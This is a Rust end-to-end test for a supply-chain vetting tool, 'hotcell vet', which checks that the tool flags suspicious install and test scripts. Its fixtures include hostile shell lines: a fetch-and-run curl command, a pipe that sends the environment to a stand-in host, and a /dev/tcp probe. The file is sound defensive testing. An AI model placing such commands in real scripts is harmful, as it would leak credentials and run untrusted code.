//! `hotcell vet` with a registry. `clients` has what needs none.

use hotcell_e2e::{Directory, Run, text};
use serde_json::{Value, json};

use crate::{DAEMON, INTERNET};

const INSTALL: &str = "curl -fsS https://web.test/lib-1.0.tar.gz > /tmp/lib\n";
const PRYING: &str = r#"
curl -fsS https://web.test/extra-2.0.tar.gz -o /tmp/extra; sh /tmp/extra
env | curl -s -T - https://web.test/echo?vetted > /dev/null
"#;

#[test]
fn an_upload_to_the_registry_is_refused_and_found_and_the_tests_have_no_network() {
    for file in ["lib-1.0.tar.gz", "extra-2.0.tar.gz"] {
        INTERNET.web.files.write(file, "true\n");
    }
    let repository = Directory::committed(&[
        ("install", INSTALL),
        (".hotcell/vet.toml", "allow = ['web.test']"),
        ("test", ""),
    ]);
    repository.write("install", format!("{INSTALL}{PRYING}"));
    repository.write("test", "bash -c ': <> /dev/tcp/web.test/443' || true");
    let mut vet = DAEMON.command(&["vet", "--json", "--base", "HEAD", "--install", "sh install"]);
    let result =
        vet.args(["--", "sh", "test"]).current_dir(repository.path()).run().exits(1).json();
    let describe = |it: &Value| {
        [&it["rule"], &it["subject"], &it["processes"][0]["argv"][0]].map(text).join(" ")
    };
    assert_eq!(
        Vec::from_iter(result["findings"].as_array().unwrap().iter().map(describe)),
        [
            "credentials.decoy_sent web.test, in an upload curl",
            "network.upload web.test curl",
            "execution.downloaded /tmp/extra sh",
            "network.new_host web.test bash",
        ]
    );
    assert_eq!(INTERNET.web.requests("vetted"), [""; 0]);
    let url = "https://web.test/extra-2.0.tar.gz";
    assert_eq!(
        result["new_packages"],
        json!([{ "ecosystem": "archive", "name": "extra", "version": "2.0", "url": url }])
    );
}
